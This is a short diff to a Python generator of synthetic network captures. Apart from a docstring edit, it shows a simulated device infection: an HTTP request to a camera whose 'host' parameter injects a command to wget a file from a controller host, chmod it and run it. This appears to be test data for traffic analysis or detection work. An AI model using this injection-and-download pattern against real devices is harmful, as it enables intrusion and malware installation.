@@ -75,7 +75,7 @@ def _ordinary_day(capture: SyntheticCapture, chance: random.Random) -> None:
 
 
 def _infection(capture: SyntheticCapture, chance: random.Random) -> None:
-    """An exploit, a download, calls to a controller, a sweep and guessing. Nothing in it can run."""
+    """An exploit, a download, calls, a sweep and guessing. Nothing in it can run."""
     start, ok = 2 * HOUR - 20, "HTTP/1.1 200 OK\r\nContent-Length: {}\r\n\r\n"
     command = f"wget+http://{CONTROLLER}/example;chmod+777+example;./example"
     exploit = f"GET /example.cgi?host=;{command} HTTP/1.1\r\nHost: {CAMERA}\r\n\r\n"
